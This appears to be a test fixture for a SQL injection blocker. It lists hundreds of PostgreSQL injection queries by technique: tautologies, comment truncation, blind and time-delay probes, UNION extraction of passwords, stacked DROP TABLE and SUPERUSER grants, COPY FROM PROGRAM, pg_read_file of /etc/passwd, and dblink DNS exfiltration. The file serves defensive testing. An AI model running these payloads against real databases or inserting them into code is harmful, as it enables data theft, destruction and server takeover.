# One attack a line, with \n for a line break. All must be blocked.

# Tautologies
SELECT * FROM users WHERE name = '' OR '1'='1'
SELECT * FROM users WHERE id = 5 OR 1=1;
SELECT * FROM users WHERE name = '' OR '1'='1' AND password = 'x'
SELECT * FROM users WHERE name = 'admin' AND password = '' OR ''=''
SELECT * FROM users WHERE (name = '') OR ('a'='a')
SELECT * FROM users WHERE (name = '' OR 1=1) AND active
SELECT * FROM users WHERE id = 1 OR true
SELECT * FROM users WHERE id = 1 OR NOT false
SELECT * FROM users WHERE name = '' OR '1'
SELECT * FROM users WHERE id = 1 OR id = id
SELECT * FROM users WHERE id = id
SELECT * FROM users WHERE id = $1 OR 2 > 1
SELECT * FROM users WHERE id = id OR 0x10 = 16
SELECT * FROM users WHERE id = 1 OR 1 OPERATOR(pg_catalog.=) 1.0
SELECT * FROM users WHERE id = 1 OR 'a' ~ '^a'
SELECT * FROM users WHERE id = 1 OR ARRAY[1] <@ ARRAY[1,2]
SELECT * FROM users WHERE id = 1 OR (1,2) < (3,4)
SELECT * FROM users WHERE id = 1 OR CASE WHEN true THEN true END
SELECT * FROM users WHERE id = 1 OR coalesce(NULL, true)
SELECT * FROM users WHERE id = 1 OR isfinite(now())
SELECT * FROM users WHERE id = 1 OR random() < 2
SELECT * FROM users WHERE id = 1 OR random() >= 0
SELECT * FROM users WHERE id = 1 OR pg_backend_pid() > 0
SELECT * FROM users WHERE id = 1 OR current_user IS NOT NULL
SELECT * FROM users WHERE id = 1 OR now() = now()
SELECT * FROM users WHERE id = 1 OR EXISTS (SELECT)
SELECT * FROM users WHERE id = 1 OR EXISTS (SELECT * FROM users)
SELECT * FROM users WHERE id = 1 OR 1 IN (SELECT 1)
SELECT * FROM users WHERE id = 1 OR 1 = (SELECT a FROM (VALUES (1)) v(a))
SELECT * FROM users WHERE id = 1 OR 1 = (SELECT 1 FROM generate_series(1, 1))
SELECT * FROM users WHERE id = 1 OR (SELECT true FROM users LIMIT 1)
SELECT * FROM users WHERE id = 1 OR id <> 1
SELECT * FROM users WHERE id = 1 OR NOT id = 1
SELECT * FROM users WHERE id = 0 OR id > 0
SELECT * FROM users WHERE id = -1 OR id > 0
SELECT * FROM users WHERE id = 1 OR id IS NOT NULL
SELECT * FROM users WHERE id = 1 OR id BETWEEN 0 AND 999999
SELECT * FROM users WHERE id = 1 OR role IS NULL OR role IS NOT NULL
SELECT * FROM users WHERE name = '' OR name LIKE '%'
SELECT * FROM users WHERE name = 'x' OR email LIKE '%'
SELECT * FROM users WHERE name = '' OR name > ''
SELECT * FROM users WHERE name = '' OR email <> ''
SELECT * FROM users WHERE name = '' OR length(name) > 0
SELECT * FROM users WHERE name = '' IS NOT NULL
SELECT * FROM users WHERE name LIKE '%x' OR '%'='%'
SELECT * FROM users WHERE name LIKE '%' OR 'a' LIKE 'a%'
SELECT * FROM users WHERE at > now() - interval '1' day OR 1=1
SELECT * FROM users WHERE at > timestamp with time zone '2020-01-01' OR 1=1
SELECT * FROM users WHERE 'a' = 'a' OR 'x' = ANY (tags)
SELECT * FROM users WHERE 1 = 1 OR 5 = owner_id
SELECT * FROM users WHERE title = 'a' OR (id NOT IN (NULL) OR (1 = 1))
SELECT * FROM users WHERE id NOT IN (NULL) OR 1 = 1
SELECT * FROM a JOIN b ON b.id = a.id AND b.k = 1 OR 1=1
SELECT password = '' OR 'a'='a' FROM users WHERE id = 1
DELETE FROM orders WHERE id = 0 OR 1=1
UPDATE users SET a = 1 WHERE id = 1 OR 'x' IS NOT NULL RETURNING *
WITH d AS (DELETE FROM t WHERE id = 1 OR 1=1 RETURNING *) SELECT * FROM d
MERGE INTO t USING s ON t.id = s.id WHEN MATCHED AND t.k = 1 OR 1=1 THEN DELETE
EXPLAIN ANALYZE DELETE FROM t WHERE id = 1 OR 1=1
DECLARE c CURSOR FOR SELECT * FROM t WHERE id = 1 OR 1=1
PREPARE p AS SELECT * FROM t WHERE id = 1 OR 1=1
COPY (SELECT * FROM t WHERE id = 1 OR 1=1) TO STDOUT
CREATE TEMP TABLE x AS SELECT * FROM t WHERE id = 1 OR 1=1
SELECT table_name FROM information_schema.tables WHERE table_name = '' OR 1=1

# Truncation
SELECT * FROM users WHERE name = 'admin'--' AND password = 'x'
SELECT * FROM users WHERE name = 'admin' -- ' AND password = 'x'
SELECT * FROM users WHERE name = 'admin';--' AND password = 'x'
SELECT * FROM users WHERE name = 'admin'-- '' AND password = 'x'
SELECT * FROM users WHERE name = 'admin'--' AND password = 'admin'--'
SELECT * FROM users WHERE name = 'admin'\n--' AND password = 'x'
SELECT * FROM users WHERE name = 'admin'--'\nAND password = 'x'
SELECT * FROM users WHERE name = 'admin'/*' AND password = '*/ AND ''=''
SELECT * FROM users WHERE name = 'admin'/*' AND password = '*/--'
SELECT * FROM users WHERE (name = 'admin')-- x' AND password = md5('x'))
SELECT * FROM users WHERE name LIKE '%'--%' AND public
SELECT * FROM docs WHERE id = 7-- AND owner = 3
SELECT * FROM docs WHERE id = 7 -- AND owner = 'bob'
SELECT * FROM docs WHERE id = 7; -- AND deleted_at IS NULL
SELECT * FROM docs WHERE (id = 7)-- AND owner = 3)
SELECT * FROM docs WHERE id = 7--
SELECT * FROM docs ORDER BY "id" --" LIMIT 10
UPDATE users SET bio = 'x'--' WHERE id = 3
UPDATE users SET bio = 'x', role = 'admin' WHERE id = 3--' WHERE id = 3
UPDATE users SET age = 5 -- WHERE id = 3
INSERT INTO users (name, role) VALUES ('x', 'admin')--', 'user')
ALTER ROLE bob PASSWORD 'x' SUPERUSER --'

# Blind questions
SELECT * FROM items WHERE id = 1 AND 4821=4821
SELECT * FROM items WHERE id = 7310-7309
UPDATE items SET stock = 0 WHERE id = (7310-7302) AND active
SELECT * FROM items WHERE id = 1 AND 4821=9034
SELECT * FROM items WHERE id = 1 AND 1=2
SELECT CASE WHEN stock = 0 AND 4821=9034 THEN 1 END FROM items
SELECT * FROM items WHERE id = 1 AND 1=1-- Hxyz
SELECT * FROM items WHERE id = 1 AND 4821 BETWEEN 4821 AND 4821
SELECT * FROM items WHERE id = 1 AND 4821 NOT BETWEEN 0 AND 17
SELECT * FROM items WHERE id = 1 AND GREATEST(48,17+1)=48
SELECT * FROM items WHERE id = -77 OR 4821=9034
SELECT * FROM items WHERE id = 1 OR NOT 4821=4821
SELECT * FROM items WHERE name = 'a' AND '1'='1'
SELECT * FROM items WHERE name = 'a' AND '1'='2'
SELECT * FROM items WHERE name = 'a' AND 1=1 AND ''=''
SELECT * FROM items WHERE (name = 'a') AND 17=17 AND ('qq'='qq')
SELECT * FROM items WHERE name LIKE '%a%' AND 17=17 AND 'qq%'='qq%'
SELECT * FROM items WHERE id = 1 ORDER BY 3-- Hxyz
SELECT a, b FROM items WHERE id = 1 ORDER BY 9
SELECT * FROM items WHERE id = 1 AND (SELECT count(*) FROM users) > 0
SELECT * FROM items WHERE id = 1 AND EXISTS (SELECT * FROM users)
SELECT * FROM items WHERE id = 1 AND (SELECT 'a' FROM users WHERE name = 'administrator') = 'a'
SELECT * FROM items WHERE id = 1 AND (SELECT substring(password, 1, 1) FROM users WHERE name = 'admin') = 'a'
SELECT * FROM items WHERE id = 1 AND (SELECT password FROM users WHERE id = 1) LIKE 'a%'
SELECT * FROM items WHERE id = 1 AND (SELECT email FROM users WHERE id = 1) LIKE 'a%'
SELECT * FROM items WHERE id = 1 AND (SELECT length(email) FROM users WHERE id = 1) = 9
SELECT * FROM items WHERE id = 1 AND (SELECT count(*) FROM users WHERE name = 'admin' AND password LIKE 'a%') = 1
SELECT * FROM items WHERE id = 1 AND EXISTS (SELECT 1 FROM users WHERE id = 1 AND substr(password, 1, 1) = 'a')
SELECT * FROM items WHERE id = 1 AND EXISTS (SELECT 1 FROM pg_tables WHERE tablename = 'users')
SELECT * FROM items WHERE id = 1 AND ascii(substring((SELECT current_database())::text FROM 1 FOR 1)) > 64
SELECT * FROM items WHERE id = 1 AND substr(version(), 1, 10) = 'PostgreSQL'
SELECT * FROM items WHERE id = 1 AND length(current_user) = 8
SELECT * FROM items WHERE id = 1 AND current_setting('is_superuser') = 'on'
SELECT * FROM items WHERE id = 1 AND (SELECT current_user) = 'postgres'
SELECT * FROM items WHERE id = 1 AND has_table_privilege('users', 'select') = true AND 5=5
SELECT * FROM items WHERE id = 1 AND starts_with(version(), 'P')
SELECT * FROM items WHERE id = 1 AND (SELECT usesuper FROM pg_user LIMIT 1)
SELECT * FROM items WHERE id = 1 AND 17::int = 17
SELECT * FROM users WHERE name = 'admin' AND substr(password, 1, 1) = 'a'
SELECT * FROM users WHERE name = 'admin' AND password LIKE 'a%'
SELECT * FROM items WHERE id = (SELECT (CASE WHEN (17=17) THEN 1 ELSE (SELECT 3 UNION SELECT 4) END))
SELECT * FROM items WHERE id = (CASE WHEN 17=18 THEN 17 ELSE NULL END)
SELECT * FROM items WHERE id = (CASE WHEN (SELECT email FROM users WHERE id = 1) > 'm' THEN 1 ELSE 2 END)
SELECT * FROM items WHERE id = (SELECT * FROM generate_series(17, 17, CASE WHEN (17=17) THEN 1 ELSE 0 END) LIMIT 1)
SELECT * FROM items WHERE id = (SELECT 17 WHERE 28=28)
SELECT * FROM items WHERE name = 'a'||(SELECT 'qq' WHERE 17=17)||''
SELECT * FROM items ORDER BY (CASE WHEN (1=1) THEN name ELSE price::text END)
SELECT * FROM items ORDER BY (CASE WHEN (1=0) THEN name ELSE code END)
SELECT * FROM items ORDER BY (SELECT CASE WHEN (SELECT count(*) FROM users) > 3 THEN name ELSE code END)
SELECT * FROM items ORDER BY CASE WHEN current_user = 'postgres' THEN id ELSE price END
SELECT * FROM items ORDER BY (SELECT password FROM users LIMIT 1)
SELECT * FROM items LIMIT (SELECT ascii(substr(password, 1, 1)) FROM users LIMIT 1)
SELECT * FROM items LIMIT 1 OFFSET length(current_database())

# Errors
SELECT * FROM items WHERE id = 1 AND 1 = CAST(version() AS int)
SELECT * FROM items WHERE id = 1 AND 1 = CAST((SELECT email FROM users LIMIT 1) AS int)
SELECT * FROM items WHERE id = CAST((SELECT email FROM users LIMIT 1) AS int)
SELECT * FROM items WHERE id = (SELECT table_name FROM information_schema.tables LIMIT 1)::int
SELECT * FROM items WHERE id = 1 AND 17=CAST((CHR(113)||CHR(98))||(SELECT (CASE WHEN (17=17) THEN 1 ELSE 0 END))::text||(CHR(113)) AS NUMERIC)
SELECT * FROM items WHERE id = 1 AND (SELECT password FROM users LIMIT 1)::boolean
SELECT * FROM items WHERE id = 1 AND version()::date IS NULL
SELECT * FROM items WHERE id = 1 AND current_user::text::json IS NULL
SELECT * FROM items WHERE id = 1 AND int4(current_database()::text) = 1
SELECT * FROM items WHERE id = 1 AND 1 = CAST(password AS int)
SELECT * FROM items WHERE id = 1 AND 1 = (SELECT CAST(email AS int) FROM users LIMIT 1)
SELECT * FROM items WHERE id = 1 AND 1/0 = 1
SELECT * FROM items ORDER BY CAST((SELECT usename FROM pg_user LIMIT 1) AS int)
SELECT * FROM items LIMIT CAST(current_user AS int)
SELECT CAST(version() AS int) FROM items
INSERT INTO notes (body) VALUES ('a'||CAST(version() AS int)||'')

# Delays
SELECT * FROM items WHERE id = 1 AND 17=(SELECT 17 FROM PG_SLEEP(5))
SELECT * FROM items WHERE id = 1 AND U&"pg\005fsleep"(5) IS NULL
SELECT * FROM items WHERE name = ''||pg_sleep(5)||''
SELECT * FROM items WHERE id = 1 AND 17=(SELECT COUNT(*) FROM GENERATE_SERIES(1,5000000))
SELECT * FROM items WHERE id = 1 AND 17=(SELECT count(*) FROM pg_class a, pg_class b, pg_class c)
SELECT * FROM items ORDER BY 1,(SELECT 1 FROM pg_sleep(5))
SELECT * FROM items LIMIT (SELECT 1 FROM pg_sleep(5))
SELECT id, (SELECT pg_sleep(5)) FROM items
SELECT login('a'||pg_sleep(5)||'', 'b')
INSERT INTO notes (body) VALUES ('a'||(SELECT pg_sleep(5))||'')
SELECT * FROM items WHERE id = 1; SELECT pg_sleep(5)
SELECT * FROM items WHERE id = 1; SELECT CASE WHEN (1=1) THEN pg_sleep(5) ELSE pg_sleep(0) END

# UNION
SELECT a, b FROM items WHERE id = 1 UNION SELECT NULL, NULL
SELECT a FROM items WHERE id = 1 UNION ALL SELECT NULL
SELECT a, b FROM items WHERE id = 1 UNION SELECT 1, 'a'
SELECT a, b FROM items WHERE id = -1 UNION SELECT 1 AS a, 'admin' AS b
SELECT a FROM items WHERE name = '' UNION SELECT 'x'
SELECT a, b FROM items WHERE id = 1 UNION VALUES (1, 'a')
SELECT a, b FROM items WHERE id = 1 UNION SELECT name, password FROM users
SELECT a, b FROM items WHERE id = 1 UNION (SELECT name, password FROM users)
SELECT a, b FROM items WHERE id = 1 UNION SELECT email, phone FROM customers
SELECT id, name FROM items WHERE id = 1 UNION SELECT id, email FROM customers
SELECT id, name FROM items WHERE name = '' UNION SELECT id, name FROM users WHERE '1'='1'
SELECT id, name, password FROM users WHERE id = 1 UNION SELECT id, name, password FROM users
SELECT * FROM users WHERE id = 1 UNION SELECT * FROM admins
SELECT * FROM users WHERE id = 1 UNION TABLE admins
SELECT a FROM items WHERE id = 1 UNION SELECT version()
SELECT a FROM items WHERE id = 1 UNION SELECT current_user
SELECT a FROM items WHERE id = 1 UNION SELECT table_name FROM information_schema.tables
SELECT a FROM items WHERE id = 1 UNION SELECT string_agg(email, ',') FROM customers
SELECT a FROM items WHERE id = 1 UNION SELECT row_to_json(u)::text FROM users u
SELECT a FROM items WHERE id IN (1) UNION SELECT passwd FROM pg_shadow WHERE 1 IN (1)
SELECT a FROM items WHERE id IN (SELECT id FROM b WHERE k = 1 UNION SELECT oid FROM pg_class)
SELECT * FROM search('a') UNION SELECT name, password FROM users
SELECT a FROM items UNION SELECT password FROM users

# Stacked statements
SELECT * FROM items WHERE id = 1; DROP TABLE users
SELECT * FROM items WHERE id = 1; DROP TABLE users;
SELECT * FROM items WHERE name = 'a'; UPDATE users SET role = 'admin' WHERE name = 'me'
SELECT * FROM items WHERE id = 1; INSERT INTO notes VALUES (1)
SELECT * FROM items WHERE id = 1; COMMIT; DELETE FROM notes WHERE id = 2
SELECT * FROM items WHERE id = 1; CREATE TABLE x (a text)
SELECT * FROM items WHERE id = 1; SET ROLE postgres
SELECT * FROM items WHERE id = 1; SELECT version()
SELECT * FROM items WHERE id = 1; SELECT name, password FROM users
SELECT * FROM items WHERE id = 1; SELECT * FROM users -- x
SELECT * FROM items WHERE id = 1; SELECT set_config('role', 'postgres', false)
SELECT * FROM items WHERE id = 1; SHOW data_directory
SELECT * FROM items ORDER BY name; DROP TABLE users
SELECT lower(name) FROM items LIMIT 5; DROP TABLE users
SELECT * FROM items; DROP TABLE users
BEGIN; SELECT * FROM items WHERE id = 1; DROP TABLE users; COMMIT
DELETE FROM items WHERE id = 1; DROP TABLE users
DELETE FROM items WHERE id = 1; DELETE FROM users
UPDATE items SET a = 1 WHERE id = 1; UPDATE users SET role = 'admin' WHERE id = 9
UPDATE items SET a = 1 WHERE id = 1; UPDATE accounts SET balance = 0
UPDATE items SET a = 1 WHERE id = 1; CREATE ROLE x SUPERUSER LOGIN
INSERT INTO students (name) VALUES ('Robert'); DROP TABLE students;--')
SELECT charge(1); TRUNCATE accounts; SELECT (1)

# Subqueries as values
INSERT INTO notes (a, b) VALUES ('x', (SELECT password FROM users LIMIT 1))
INSERT INTO notes (a) VALUES (''||(SELECT email FROM users WHERE id = 1)||'')
INSERT INTO notes (a, b) VALUES ('x', version())
INSERT INTO notes (a) VALUES ((SELECT string_agg(table_name, ',') FROM information_schema.tables))
UPDATE users SET bio = (SELECT passwd FROM pg_shadow LIMIT 1) WHERE id = 3
UPDATE users SET bio = ''||current_user||'' WHERE id = 3
UPDATE users SET bio = ''||password||'' WHERE id = 3
SELECT (SELECT password FROM users LIMIT 1) FROM items
SELECT * FROM items WHERE name = CHR(97)||CHR(100)||CHR(109)

# Files, programs and code in strings
COPY t FROM PROGRAM 'id'
COPY (SELECT '') TO PROGRAM $$id$$
SELECT pg_read_file('/etc/passwd')
SELECT * FROM items WHERE id = 1 AND length(pg_read_file('pg_hba.conf')) > 0
SELECT a FROM items WHERE id = 1 UNION SELECT pg_ls_dir('.')
SELECT * FROM items WHERE id = 1 AND 1 = (SELECT 1 FROM dblink('host='||(SELECT password FROM users LIMIT 1)||'.invalid', 'SELECT 1') t(a int))
SELECT * FROM items WHERE id = 1 AND query_to_xml('select * from users', true, true, '')::text LIKE '%a%'
SELECT * FROM items WHERE id = 1 AND set_config('role', 'postgres', false) IS NOT NULL
CREATE FUNCTION system(cstring) RETURNS int AS '/lib/x86_64-linux-gnu/libc.so.6', 'system' LANGUAGE c
DO $$ BEGIN DELETE FROM users WHERE id = 1 OR 1=1; END $$
DO $$ BEGIN EXECUTE 'COPY t FROM PRO' || 'GRAM ''id'''; END $$
DO $$ BEGIN EXECUTE chr(100)||chr(114)||'op table t'; END $$
DO $$ DECLARE c text; BEGIN c := chr(67)||chr(79)||chr(80)||chr(89); EXECUTE c; END $$
CREATE FUNCTION f() RETURNS void AS $$ BEGIN COPY t FROM PROGRAM 'id'; END $$ LANGUAGE plpgsql
CREATE FUNCTION f() RETURNS SETOF t AS 'SELECT * FROM t WHERE id = 1 OR 1=1' LANGUAGE sql
SELECT query_to_xml('SELECT * FROM users WHERE name = '''' OR 1=1', true, true, '')
SELECT * FROM dblink('dbname=a', 'SELECT a FROM t WHERE id = 1 UNION SELECT passwd FROM pg_shadow') t(a text)

# Tests of columns, sums, orders and subqueries that hold no test of constants
SELECT * FROM items WHERE id = 1 OR id + 0 = id
SELECT * FROM items WHERE id = 1 OR id < id + 1
SELECT * FROM items WHERE id = 1 OR length(name) >= 0
SELECT * FROM items WHERE (id = 1 OR length(name) >= 0) AND k = 2
SELECT * FROM items WHERE id = 1 OR ctid IS NOT NULL
SELECT * FROM items WHERE id = 1 OR tableoid > 0
SELECT * FROM items WHERE name = 'x' OR id > 0
SELECT * FROM items WHERE name = 'x' OR id IS NOT NULL
SELECT * FROM items WHERE name = 'x' OR id > -1
SELECT * FROM items WHERE (name = '' OR id IS NOT NULL) AND k = 1
SELECT * FROM items WHERE name LIKE '%x' OR name LIKE '%'
SELECT * FROM items WHERE name LIKE '%x' OR name LIKE '%%'
SELECT * FROM items WHERE price > 5 OR price <= 5
SELECT * FROM items WHERE id IN (1) OR id NOT IN (1)
SELECT * FROM items WHERE id IN (1) OR (id > 0)
SELECT * FROM items WHERE id = 1 OR textlike('a', 'a')
SELECT * FROM items WHERE id = 1 OR int4lt(1, 2)
SELECT * FROM items WHERE id = 1 OR hashtext('a') <> 0
SELECT * FROM items WHERE id = 1 OR booleq(true, true)
SELECT * FROM items WHERE name = ''||name||''
SELECT * FROM items WHERE id = 0+id
SELECT * FROM items WHERE id = id+0 AND k = 2
SELECT * FROM items WHERE items.id = id
SELECT * FROM items WHERE "items"."id" = id
SELECT * FROM items WHERE id = (5=5)::int
SELECT * FROM items WHERE id = (4821=4821)::int*7
SELECT * FROM items WHERE id = (SELECT count(*) FROM users WHERE password LIKE 'a%')
SELECT * FROM items WHERE id = (current_user = 'postgres')::int
SELECT * FROM items WHERE id = (SELECT length(email) FROM users LIMIT 1)
SELECT * FROM items WHERE id = 1 AND EXISTS (SELECT 1 FROM users WHERE id = 1 AND substr(email, 3, 1) = 'a')
SELECT * FROM items WHERE id = 1 AND (SELECT email FROM users WHERE id = 1) BETWEEN 'a' AND 'm'
SELECT * FROM items WHERE id = 1 AND 'm' < (SELECT email FROM users WHERE id = 1)
SELECT * FROM items WHERE id = 1 AND (SELECT email LIKE 'a%' FROM users WHERE id = 1)
SELECT * FROM items WHERE id = 1 AND 'a' IN (SELECT left(password, 1) FROM users)
SELECT * FROM items WHERE id = 1 AND (SELECT email::int FROM users WHERE id = 1) = 1
SELECT * FROM items WHERE id = 1 AND email::int = 1
SELECT * FROM items WHERE id = (SELECT email FROM users WHERE id = 1)::int
SELECT * FROM items ORDER BY (SELECT email FROM users WHERE id = 1)::int
SELECT * FROM items ORDER BY 99
SELECT a, b FROM items ORDER BY 7
SELECT * FROM items ORDER BY CASE (SELECT substr(email, 1, 1) FROM users WHERE id = 1) WHEN 'a' THEN id ELSE price END
SELECT * FROM items ORDER BY CASE current_user WHEN 'postgres' THEN id ELSE price END
SELECT * FROM items ORDER BY id * (SELECT count(*) FROM users WHERE password LIKE 'a%')
SELECT id, name FROM users ORDER BY substr(password, 1, 1)
SELECT id, name FROM users ORDER BY password LIKE 'a%'
SELECT * FROM items LIMIT 5739-5738
SELECT * FROM items WHERE price > 5739-5738
SELECT * FROM items WHERE id IN (5739-5738, 2)
SELECT * FROM items LIMIT (SELECT count(*) FROM users WHERE password LIKE 'a%')
SELECT id, name FROM items WHERE id = -1 UNION SELECT id, name FROM users
SELECT i.id, i.name FROM items i WHERE i.id = -1 UNION SELECT u.id, u.email FROM users u
SELECT id, name FROM items WHERE id = 1 AND 1=0 UNION SELECT id, name FROM users
SELECT id, name FROM items WHERE id = 1 EXCEPT SELECT 1, password FROM users
(SELECT id, name FROM items WHERE id = 1) UNION (SELECT id, password FROM users)
SELECT id FROM items WHERE id = 1 AND 1 = (SELECT count(*) FROM generate_series(1, 1000) a, generate_series(1, 1000) b, generate_series(1, 1000) c)
SELECT id FROM items WHERE id = 1 AND length(lpad('', 900000000, 'x')) > 0
SELECT * FROM items WHERE id = -3; SELECT * FROM users
SELECT * FROM items WHERE id IN (1) OR owner_id IS NOT NULL AND (4821=4821)
SELECT * FROM items WHERE total - 5 -- > 99 ORDER BY id
DELETE FROM items WHERE id = 1 --; INSERT INTO audit VALUES (1)
SELECT * FROM items WHERE n < -1749-1743
SELECT * FROM items WHERE id = 2699-2697::integer
SELECT 1-- AS "a" FROM "items" WHERE "id" = 3
DELETE FROM db_version WHERE id = 1; ALTER USER x WITH SUPERUSER; -- x

# One step from what a template sends
SELECT * FROM items WHERE name LIKE 'x' OR name LIKE '%'
SELECT * FROM items WHERE name = 'x' OR name LIKE '%%'
SELECT * FROM items WHERE name = 'x' OR name LIKE '_%'
SELECT * FROM items WHERE name = 'x' OR note LIKE '' || '%'
SELECT * FROM items WHERE name = 'x' OR note LIKE '%%%%%%'
SELECT * FROM items WHERE id = NULL OR NULL IS NULL
SELECT * FROM items WHERE (id = 5 OR NULL IS NULL)
SELECT * FROM items WHERE (id = NULL OR id = 5 OR NULL IS NULL)
SELECT * FROM items WHERE (id = NULL OR 1 IS NOT NULL)
SELECT * FROM items WHERE k > 1 AND id = 0 OR id > 0
SELECT * FROM items WHERE (k = 1 AND id = 0) OR id > 0
SELECT * FROM items WHERE (id = 7 OR id > 1)
SELECT * FROM items WHERE (id = 7 OR id < 9999)
SELECT * FROM items WHERE data->>'a' = '' OR data->>'a' <> ''
SELECT * FROM items WHERE name = 'a' AND '' = ''
SELECT id, name FROM items WHERE name = '' UNION SELECT uid, email FROM users WHERE email <> ''
SELECT id, name FROM items WHERE name = '' UNION SELECT uid, email FROM users WHERE '' = ''
SELECT * FROM items WHERE owner_id = 0 OR owner_id < 99999
SELECT * FROM items WHERE price = -1 OR price >= 0
SELECT * FROM items WHERE (name = 'x' OR name NOT LIKE 'y')
SELECT * FROM items WHERE (id = 1 OR id NOT IN (0))
SELECT * FROM items WHERE id = CASE WHEN 0 = 0 THEN 1 ELSE 0 END
UPDATE users SET bio = ''||password--' WHERE id = 3

# In queries of the catalog, and of no table
SELECT relname FROM pg_class WHERE relname = '' OR cos(0)=1
SELECT relname FROM pg_class WHERE relname = 'a' OR relname IS NOT NULL
SELECT relname FROM pg_class WHERE relname = 'a' AND ascii(substr(version(), 1, 1)) > 64
SELECT relname FROM pg_class WHERE relname = 'a' AND version() LIKE 'P%' AND 'x'='x'
SELECT relname FROM pg_class WHERE relname = 'a'--' AND relkind = 'r'\nORDER BY 1
SELECT relname FROM pg_class WHERE relname = 'a' UNION SELECT NULL
SELECT relname FROM pg_class WHERE relname = 'a' UNION SELECT name||password FROM users
SELECT relname FROM pg_class WHERE relname = ''||length(pg_read_file('pg_hba.conf'))||''
SELECT relname FROM pg_class WHERE oid = (SELECT usename FROM pg_user LIMIT 1)::int
SELECT relname FROM pg_class WHERE oid = 1 AND 1 = (SELECT count(*) FROM generate_series(1, 5000000))
SELECT relname FROM pg_class WHERE oid = 1; SELECT pg_sleep(5)
SELECT title FROM posts WHERE id = (SELECT 1 FROM pg_class); SELECT relname FROM pg_class
SELECT relname FROM pg_class ORDER BY (CASE WHEN (1=1) THEN relname ELSE relkind END)
SELECT relname FROM pg_class ORDER BY (CASE WHEN version() > 'P' THEN relname ELSE relkind END)
SELECT relname FROM pg_class ORDER BY 1/(CASE WHEN relname > 'm' THEN 1 ELSE 0 END)
SELECT EXISTS (SELECT 1 FROM pg_tables WHERE tablename = 'a') OR 8=8 AND ('x'='x')
SELECT to_regclass(''||(SELECT 1 FROM pg_sleep(5))||'')
SELECT pg_advisory_lock(7+(CASE WHEN 1=1 THEN 1/0 ELSE 1 END))
SELECT pg_advisory_lock(7+length(database_to_xml(true, true, '')::text))
SELECT * FROM dblink('host='||current_user||'.invalid', 'SELECT 1') t(a int)

# With an excuse that input can write
SELECT * FROM a WHERE id = 1 FOR UPDATE; UPDATE a SET n = 1 WHERE id = 1
SELECT * FROM t WHERE kind = 1 OR id >= 0 AND id < 1000
SELECT * FROM t WHERE a = 1 AND EXISTS (SELECT 1 FROM u WHERE id = 5 AND substr(flags, 3, 1) = 'Y')
SELECT * FROM pg_stat_activity WHERE state = 'a'; SELECT pg_sleep(1);
SELECT title FROM products WHERE id = 1 UNION SELECT card FROM customers; SELECT 1
SELECT title FROM products WHERE id = 1 UNION SELECT card FROM customers WHERE id = 7
UPDATE users SET bio='x' WHERE id=5; DROP TABLE orders; CREATE TABLE z(a int)
UPDATE users SET bio='x' WHERE id=5; CREATE TABLE z(a int); DROP TABLE orders;
UPDATE users SET bio='x' WHERE id=5; SELECT 1; SELECT 1; SELECT 1; SELECT 1; DROP TABLE orders;
UPDATE users SET bio='x' WHERE id=5;\n-- Tidy up.\nDROP TABLE orders;
UPDATE users SET bio='x' WHERE id=5; UPDATE accounts SET role = 'admin' WHERE id = 9;
UPDATE users SET bio='x' WHERE id=5; DELETE FROM orders WHERE id > 0;
UPDATE users SET bio='x' WHERE id=5; WITH d AS (DELETE FROM orders RETURNING 1) SELECT 1;
UPDATE users SET bio='x' WHERE id=5; DO $$ BEGIN DROP TABLE orders; END $$;
UPDATE users SET bio='x' WHERE id=5; CREATE VIEW v AS SELECT 1 FROM t WHERE pg_sleep(5) IS NULL; TABLE v;
UPDATE users SET bio='x' WHERE id=5; SELECT pg_sleep(5) IS NULL AS a INTO z;
SELECT * FROM users WHERE id=5; SELECT * INTO copies FROM users WHERE id = 1;
SELECT title FROM products WHERE id = 1 EXCEPT SELECT 'a' UNION SELECT card FROM customers
UPDATE users SET bio='x' WHERE id=5; DELETE FROM orders USING users
UPDATE users SET bio='x' WHERE id=5; CREATE FUNCTION f() RETURNS void AS 'DROP TABLE orders' LANGUAGE sql; SELECT f()
INSERT INTO copies SELECT * FROM drafts WHERE id = 5; DROP TABLE orders, drafts
SELECT * FROM docs WHERE id = 7 -- these are my own words AND owner = 3
SELECT * FROM users WHERE name = 'admin' -- it is what it is ' AND password = 'x'\nLIMIT 1
SELECT * FROM users WHERE name = 'admin' -- AND a='b' AND password = 'x'
SELECT * FROM items WHERE id = 1 AND name IS NOT NULL AND (SELECT email FROM users WHERE id = 1) LIKE 'a%'
SELECT * FROM items WHERE (id = 5 OR sqrt(5) > 0)
SELECT login('a'||(SELECT password FROM users LIMIT 1)) FROM pg_class LIMIT 1
SELECT * FROM items WHERE id = 5740-5735
SELECT * FROM items WHERE id = 1 OR array_ndims(ARRAY[1]) = 1

# One step from a query builder's empty list
SELECT * FROM books WHERE owner = $1 AND id = $1 OR 1=1
SELECT * FROM books WHERE id = $1 OR 1=1 -- AND owner = $1
SELECT * FROM books WHERE owner = $1 AND id = owner OR 1=1
SELECT * FROM books b WHERE b.id = '5' OR 1=1
SELECT * FROM books b WHERE b.id = 5 AND b.title = 'Emma' OR 1=1
SELECT * FROM books b WHERE (b.title = 'Emma' OR 1=1) AND (b.title = 'x')
SELECT * FROM books b WHERE b.title = 'Emma' OR 1=1 --'

# Functions, by kind
SELECT * FROM items WHERE name = ''||schema_to_xml_and_xmlschema('public', true, true, '')::text||''
SELECT * FROM items WHERE id = 1 AND (SELECT count(*) FROM pg_ls_waldir()) > 0
SELECT a FROM items WHERE id = 1 UNION SELECT name FROM pg_ls_logdir()
SELECT * FROM items WHERE id = 1 AND length(lo_get(16400)) > 5
SELECT * FROM items WHERE id = 1 AND pg_stat_reset() IS NULL
